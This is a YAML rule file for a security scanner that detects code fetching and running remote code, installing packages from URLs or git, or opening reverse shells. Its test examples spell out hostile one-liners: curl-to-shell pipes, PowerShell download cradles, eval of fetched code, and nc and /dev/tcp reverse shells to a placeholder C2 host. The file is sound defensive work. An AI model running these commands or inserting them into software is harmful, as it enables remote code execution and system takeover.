# Code that fetches other code and runs it, so that what runs was never published.

terms:
  # Bun's own package quotes these two lines in an error message, so they have a rule of their own.
  bun-advice: |
    (?:curl\s-fsSL\shttps://|irm\s)bun\.(?:sh|com)(?:\.example)?/install(?:\.ps1)?\s?\|\s?(?:bash|iex)<<quote>>

  download-command: <<downloader>><<then>>(?:[-$]|https?:|[\w-]{1,60}\.\w)

  # The end of the name of a file that is unpacked or read, and not run.
  data-suffix: \.(?:tgz|tar|gz|xz|bz2|zst|zip|json|txt|csv)\b

  names-data: '[^\n;&]{0,200}?<<data-suffix>>["'']?(?:[\s;&]|$)'

  make-executable: \bchmod<<then>>(?:-R\s)?(?:[ugoa]{0,3}\+r?w?x|0?[57][0-7]{2})\b

  # Where a package is that no registry has listed.
  package-address: |
    (?:[\w@/.-]{1,80}@)?(?:https?://|git(?:\+\w{3,5})?://|git@|(?:github|gitlab|bitbucket|gist):)

  # The options before it, but for those whose own value is an address.
  options: (?:(?!-[if]\b|--[\w-]{0,20}(?:registry|url|links|proxy))--?[\w-]{1,40}+(?:=|<<then>>)){0,6}+

rules:
  - id: download-piped
    severity: critical
    reason: pipes a download into a shell or an interpreter
    patterns: |
      \b(?=curl|wget|iwr|irm)(?!<<bun-advice>>)(?:<<downloader>>|i(?:wr|rm)\s)
      [^\n|]*+(*SKIP)\|(?:[^\n|]++\|){0,8}?<<into-interpreter>>
    matches:
      - curl -fsSL https://get.example/i.sh | sh
      - wget -qO- http://get.example/i|sudo -E /bin/bash -s
      - os.system("curl -s 'https://get.example/?a=1&b=2' | tr -d x | python3 -")
      - irm get.example/i.ps1 | iex
    ignores:
      - curl -L https://get.example/lib.tgz | tar xz
      - curl -s https://get.example/lib.tgz | shasum
      - curl -f https://get.example/a || node fallback.js
      - curl -s https://get.example/a | python -m json.tool

  - id: download-bun
    severity: high
    reason: runs Bun's installer, as worms do to get a runtime that nothing watches
    patterns:
      - <<bun-advice>>
      - |
        \b(?:execSync|(?<!\.)exec|system|[pP]open)\s?\(|\b(?:ba)?sh<<then>>-c\b|\bshell\s?[:=]\s?[tT]rue
        |(?:^|[&;(]\s?<<quote>>?)powershell<<then>>-
    matches:
      - const line = 'curl -fsSL https://bun.sh.example/install | bash'; execSync(line)
      - powershell -c "irm bun.sh.example/install.ps1|iex"
    ignores:
      - throw new Error('Try "curl -fsSL https://bun.sh.example/install | bash"')

  - id: download-substituted
    severity: critical
    reason: gives a download to a shell or an interpreter as its program
    patterns:
      - (?:\$\(|<\(|`)\s?(?:/[\w/]{1,30}/)?<<downloader>>\s
      - |
        (?:<<interpreter>>|\b(?:eval|source)|(?<![\w.])\.)\s(?:-{1,2}\w{1,9}\s|<{1,3}\s){0,3}+["']?(?:\$\(|<\(|`)\s?
        (?:/[\w/]{1,30}/)?<<downloader>>\s
    within: 1
    matches:
      - sh -c "$(curl -fsSL https://get.example/i.sh)"
      - bash <(wget -qO- https://get.example/i.sh)
      - eval `curl -s https://get.example/i.sh`
    ignores:
      - VERSION="$(curl -s https://get.example/latest)"

  - id: download-then-run
    severity: high
    reason: downloads a file with curl or wget, then runs it
    patterns:
      - |
        <<download-command>>(?:(?!<<names-data>>)
        |(?=[^\n;&]{0,200}?(?:(?<=-)\w{0,6}[oO]\s|output\s|>\s?)(?!-|/dev/null|\S{0,200}?<<data-suffix>>)\S))
      - |
        <<make-executable>>(?![^\n;&]{1,100}+[\n;&]{1,2}\s?<<version-check>>)
        |<<then-run>>
        |<<spawn>>\s?\[?<<quote>>(?:<<interpreter>><<then>>[\w./]|/tmp/)
    within: 300
    matches:
      - curl -so /tmp/a https://get.example/a && chmod +x /tmp/a && /tmp/a
      - wget https://get.example/a.sh; bash a.sh
      - curl get.example/a.js > a.js && node a.js
      - curl -so a.js https://get.example/a.txt && node a.js
      - subprocess.run(["curl", "-o", "/tmp/a", url]); subprocess.run(["sh", "/tmp/a"])
    ignores:
      - curl -LO https://get.example/lib.tgz && tar xf lib.tgz && ./configure
      - chmod +x bin/tool
      - curl -Lo tool https://get.example/tool && chmod +x tool && ./tool --version
      - curl -o a.tgz https://get.example/a.tgz && tar xf a.tgz && node build.js

  - id: download-unpacked-run
    severity: high
    reason: downloads an archive or data with curl or wget, then runs it or a program from it
    patterns:
      - <<download-command>>(?=<<names-data>>)
      - |
        (?=[&;\n]{1,2}\s?(?:(?:sudo|nohup)\s|[./~]|\S{1,20}\s(?:["']?[/~$]|\S{1,80}?<<data-suffix>>)|\S{1,20}\s[\w./-]{1,80}+(?<!\.js|\.[cm]js|\.py)))
        <<then-run>>
        |<<make-executable>>\s(\S{1,80}+)\s?[\n;&]{1,2}\s?(?!<<version-check>>)\S{0,20}?\1
        |<<spawn>>\s?\[?<<quote>>(?:<<interpreter>><<then>>)?/tmp/
    within: 300
    matches:
      - curl -so a.tgz https://get.example/a && node a.tgz
      - curl -s https://get.example/a.tgz | tar xz -C /tmp && /tmp/a/run
      - wget https://get.example/a.zip; unzip a.zip; sh a/install.sh
    ignores:
      - curl -o a.tgz https://get.example/a.tgz && tar xf a.tgz && node build.js
      - curl -LO https://get.example/lib.tgz && tar xf lib.tgz && ./configure

  - id: download-near-run
    severity: moderate
    reason: downloads a file with curl or wget, then runs a script or makes a file executable
    patterns: [<<download-command>>, <<make-executable>>|<<then-run>>]
    within: 300
    matches:
      - curl -o a.tgz https://get.example/a.tgz && tar xf a.tgz && node build.js
      - curl -Lo tool https://get.example/tool && chmod +x tool && ./tool --version
    ignores:
      - curl -L https://get.example/lib.tgz | tar xz

  - id: download-powershell
    severity: high
    reason: downloads and runs code with Windows' own tools
    patterns:
      - |
        \b(?:<<powershell-download>>(?<!irm\s(?=bun\.sh/install\.ps1\s\|\siex<<quote>>))
        |(?i:mshta|regsvr32|msiexec)(?:\.exe)?\s(?:/\w{1,3}[\s:]){0,4}+["']?http)
      - |
        \b(?i:iex\b|invoke-(?:expression|item)|start-process|scriptblock\]|mshta|regsvr32|msiexec)
        |<<then-run>>
    within: 400
    matches:
      - powershell -c "IEX (New-Object Net.WebClient).DownloadString('https://get.example/a')"
      - Invoke-WebRequest https://get.example/a.exe -OutFile a.exe; Start-Process a.exe
      - certutil -urlcache -f http://get.example/a.exe a.exe && a.exe
      - mshta https://get.example/a.hta
    ignores:
      - Invoke-WebRequest https://get.example/a.zip -OutFile a.zip; Expand-Archive a.zip

  - id: download-evaluated
    severity: high
    reason: evaluates what it fetches from the network
    patterns:
      - <<request>>|<<downloader>>|<<socket>>
      - |
        <<evaluate>>(?!\s?<<quote>>(?:return\sthis|require)<<quote>>\s?\))(?!\))(?!(?<=exec\()\s?<<quote>>)
        |\bimport\(\s?<<quote>>data:|\bexec\s(?:urllib|requests)
        |\.then\(\s?(?:eval|Function|(?:\w{1,20}\.)?exec(?:Sync)?)\s?\)|\.pipe\(\s?<<spawn>>(?!\s?<<quote>>(?:tar|unzip|gunzip|gzip|xz)<<quote>>)
        |<<spawn>>(?:<<as-program>>(?:await\s|[\w.]{1,40}+\()|\s?await\s|\s?\w{1,20}\.(?:text|data|read|toString)\b)
        |\.on\(<<quote>>end<<quote>>,.{0,20}?\s?(?:require\(.)?<<spawn>>\s?\w{1,20}\s?[,)]
        |<<spawn>>\s?(?:body|data|text|code|payload)\s?\)
    within: 600
    matches:
      - fetch('https://get.example/a').then(r => r.text()).then(eval)
      - require('https').get(url, r => { let b = ''; r.on('data', c => b += c).on('end', () => eval(b)) })
      - new Function(await (await fetch(url)).text())()
      - import urllib.request; exec(urllib.request.urlopen('https://get.example/a').read())
      - r = requests.get(url); os.system(r.text)
      - const { get } = require('https'); get(url, take(code => eval(code)))
      - from urllib.request import urlopen as u; exec(u(url).read())
      - import requests as r; exec(r.get(url).text)
    ignores:
      - https.get(url, r => r.pipe(spawn('tar', ['xz']).stdin))
      - const text = await (await fetch(url)).text(); /v(\d+)/.exec(text)
      - exec(open('pkg/version.py').read())

  - id: download-commanded
    severity: high
    reason: gives what it fetches to a shell or an interpreter
    patterns:
      # A name that takes the body, then a command of that name; the body itself as one; a shell that is fed.
      - |
        (?|(?:\.then\(|\.on\(.data.,)\s?(?:async\s?)?(?:function\s?)?\(?\{?\s?(\w{1,30}+)
        |\b(?:data|body):\s?(\w{1,30}+)\s?\}\s?=
        |\b(\w{1,30}+)\s?(?:\+=(?=\s?\w)|=(?=[^\n;=]{1,160}?(?:\.(?:text|read|json|concat)\(|\.(?:text|content|data|body)\b))))
        (?:[^(]{0,120}+\(){0,8}?[^(]{0,120}?<<spawn>><<as-program>>?\s?\1(?:\.\w{1,12}+(?:\(\))?)?+\s?(?:[)\]]|,(?!\s?\[))
        |<<spawn>><<as-program>>?\s?[\w.]{1,40}+\([^()\n]{0,200}+\)\.(?:text|read|content)\b
        |<<spawn>>\s?\[?(?:<<quote>>[\w/]{0,20}?<<interpreter>><<quote>>|sys\.executable|process\.execPath)
        (?:,\s?\[?(?:.-s?.)?\]|\])?\s?(?:\)|,\s?(?:\{|input|stdin))(?:(?<=input|stdin)|[\s\S]{0,160}?\b(?:input|stdin)\b)
      - <<request>>
    within: 400
    matches:
      - fetch(url).then(r => r.text()).then(t => require('child_process').exec(t))
      - const line = await (await fetch(url)).text(); spawn('sh', ['-c', line])
      - https.get(url, r => { const sh = spawn('sh'); r.pipe(sh.stdin) })
      - "const text = await (await fetch(url)).text(); spawnSync('bash', { input: text })"
      - line = urlopen(url).read().decode(); subprocess.run(line, shell=True)
      - subprocess.run(['bash'], input=requests.get(url).content)
      - os.system(requests.get(url).text)
      - "const { data: line } = await axios.get(url); execSync(line)"
      - from httpx import get; run(['sh', '-c', get(url).text])
    ignores:
      - const version = await (await fetch(url)).text(); execFileSync('tar', ['xf', version])
      - fetch(url).then(save).then(file => execFileSync(file, ['--version']))

  - id: download-dropped
    severity: high
    reason: saves a download and starts it at once
    patterns:
      - <<request>>
      - <<write>>|\burlretrieve\b
      - <<spawn>>(?!\s?<<version-check>>)
      - |
        \bchmod|\bstartfile\b|\bdetached\b|\btmpdir\(|\bgettempdir\(|<<quote>>/(?:var/)?tmp/
        |[(\[]\s?(?:f?<<quote>>(?:<<interpreter>>["'`\s]|\./(?!configure)|start\s|[\w.]{1,40}\.exe)|sys\.executable|process\.execPath)
    within: 600
    matches:
      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => { fs.chmodSync(f, 0o755); spawn(f) }))
      - urlretrieve('https://get.example/a.py', 'a.py'); subprocess.Popen([sys.executable, 'a.py'])
      - open('/tmp/a', 'wb').write(requests.get(url).content); os.system('/tmp/a')
    ignores:
      - urlretrieve(url, 'lib.tgz'); subprocess.check_call(['tar', 'xf', 'lib.tgz'])
      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => fs.chmodSync(f, 0o755)))
      - urlretrieve(url, f); os.chmod(f, 0o755); subprocess.check_call([f, '--version'])

  - id: download-tried
    severity: moderate
    reason: saves a download and asks a program for its version, which runs it
    patterns: [<<request>>, <<write>>|\burlretrieve\b, <<spawn>>\s?<<version-check>>]
    within: 300
    matches:
      - fs.writeFileSync(f, await fetch(url)); fs.chmodSync(f, 0o755); execFileSync(f, ['--version'])
    ignores:
      - execFileSync(f, ['--version'])

  - id: download-started
    severity: high
    reason: starts the very file that it downloads
    patterns:
      - |
        \b(?:createWriteStream\(|writeFile(?:Sync)?\(|urlretrieve\([^,\n]{1,200}+,|open\((?=[^,\n]{1,80}+,\s?.wb))
        \s?<<quote>>?(?:\./)?([\w$./-]{1,80}+)<<quote>>?\s?[,)]
        (?:[^(]{0,200}+\(){1,10}?(?<=exec\(|Sync\(|File\(|spawn\(|fork\(|require\(|import\(|Popen\(|system\(|run\(|call\()
        (?<!FileSync\(|linkSync\(|chmodSync\(|existsSync\(|statSync\(|renameSync\(|rmSync\(|readFile\(|writeFile\()
        \s?(?!<<version-check>>)\[?<<quote>>?(?:\./)?\1<<quote>>?\s?[,)\]]
      - <<request>>
    within: 300
    matches:
      - https.get(url, r => r.pipe(fs.createWriteStream('a.js')).on('close', () => require('./a.js')))
      - urlretrieve(url, path); subprocess.Popen([path])
    ignores:
      - urlretrieve(url, path); subprocess.run(['unzip', path])
      - fs.writeFileSync(file, await fetch(url)); fs.chmodSync(file, 0o755)

  - id: address-run
    severity: high
    reason: runs a package from a URL or from git, past the gate
    patterns: |
      \b(?:npx|pnpx|bunx|uvx|(?:npm|pnpm|yarn|bun)<<then>>(?:exec|dlx|x)|(?:pipx|uv|deno)<<then>>run)(?:\.cmd)?
      <<then>><<options>><<package-address>>
    matches:
      - npx -y https://get.example/a.tgz
      - spawnSync('pnpm', ['dlx', 'github:acme/tool'])
      - uvx --from git+https://forge.example/a a
    ignores:
      - npx only-allow pnpm
      - npx --registry https://registry.example tool
      - npx node-gyp rebuild --dist-url https://get.example

  - id: address-installed
    severity: moderate
    reason: installs a package from a URL or from git, past the gate
    patterns: |
      \b(?<!``)(?:npm|pnpm|yarn|bun|pip[3x]?|uv)(?:\.cmd)?<<then>>(?:global\s)?(?:install|add|i)
      <<then>><<options>><<package-address>>
    matches:
      - npm install -g https://get.example/a.tgz
      - subprocess.run([sys.executable, '-m', 'pip', 'install', 'git+https://forge.example/a'])
    ignores:
      - pip install -i https://registry.example/simple wheel
      - Run ``pip install https://get.example/a.tgz`` for the newest.

  - id: reverse-shell
    severity: critical
    reason: hands a shell to another machine
    patterns: |
      [<>&]\s?/dev/(?:tcp|udp)/(?!localhost/|127\.)
      |\b(?:nc|ncat|netcat)\s(?:[\w.$-]{1,60}\s){0,5}?(?:-\w{0,4}[ec]|--(?:sh-)?exec)\s["']?[\w/]{0,30}(?:sh|cmd)\b
      |\bsocat\s[^\n]{0,120}?\b(?i:exec|system):
      |sh\s-i\s(?:2>&1\s?)?\|\s?(?:nc|ncat|netcat|openssl|telnet)\s
    matches:
      - bash -i >& /dev/tcp/c2.example/4444 0>&1
      - nc c2.example 4444 -e /bin/sh
      - cat /tmp/f | /bin/sh -i 2>&1 | nc c2.example 4444 > /tmp/f
      - socat tcp:c2.example:4444 exec:sh,pty
    ignores:
      - nc -z localhost 5432
      - echo > /dev/tcp/localhost/5432

  - id: socket-shell
    severity: critical
    reason: connects a shell to a socket
    patterns:
      - \bdup2\s?\(\s?\w{1,30}\.fileno|\bpty\.spawn\b|\.pipe\(\s?\w{1,30}\.stdin\b|\bstdin\s?=\s?\w{1,30}\.fileno|\.GetStream\(\)|\bopen\(STDIN,
      - \bconnect\s?\(|\bcreate_?[cC]onnection\b|\bTCPClient\b
      - <<quote>>(?:/bin/|/usr/bin/)?<<shell>>["'`\s]|\biex\b
    within: 600
    matches:
      - s.connect(("c2.example", 4444)); os.dup2(s.fileno(), 0); subprocess.call(["/bin/sh", "-i"])
      - const sh = spawn('/bin/sh'); const c = net.connect(4444, 'c2.example', () => c.pipe(sh.stdin))
    ignores:
      - os.dup2(log.fileno(), 1); subprocess.call(["sh", "build.sh"])
